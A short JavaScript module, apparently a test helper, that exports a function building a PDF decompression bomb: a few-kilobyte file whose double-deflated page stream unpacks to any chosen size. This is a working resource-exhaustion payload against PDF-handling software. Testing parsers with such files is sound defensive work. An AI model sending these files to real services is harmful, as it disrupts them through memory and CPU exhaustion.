import { deflateSync } from "node:zlib";

/** A PDF of a few kilobytes, whose one page unpacks to this many bytes. */
export function pdfBomb(bytes) {
  const bomb = deflateSync(deflateSync(Buffer.alloc(bytes, " "), { level: 1 }));
  const objects = `%PDF-1.4\n1 0 obj <</Type/Catalog/Pages 2 0 R>> endobj\n2 0 obj <</Type/Pages/Kids[3 0 R]/Count 1>> endobj
3 0 obj <</Type/Page/Parent 2 0 R/MediaBox[0 0 9 9]/Contents 4 0 R>> endobj
4 0 obj <</Length ${bomb.length}/Filter[/FlateDecode/FlateDecode]>> stream\n`;
  return Buffer.concat([objects, bomb, "\nendstream endobj\ntrailer <</Root 1 0 R>>"].map(Buffer.from));
}
